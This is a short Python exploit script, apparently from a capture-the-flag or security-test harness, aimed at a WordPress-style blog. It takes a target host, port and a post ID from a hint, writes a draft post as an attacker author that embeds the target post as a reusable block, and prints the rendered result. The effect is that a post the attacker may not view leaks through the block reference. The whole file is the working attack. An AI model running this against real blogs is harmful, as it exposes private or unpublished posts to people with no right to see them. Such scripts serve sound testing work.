"""Any post that is not in the trash can be shown as a reusable block, in a post of the attacker's own."""

import json
import sys

from blog import Author

told = json.load(sys.stdin)
attacker, block = Author(told["host"], told["port"]), json.dumps({"ref": int(told["hint"].split()[1])})
print(attacker.read(attacker.write(f"<!-- wp:block {block} /-->", status="draft")).text)
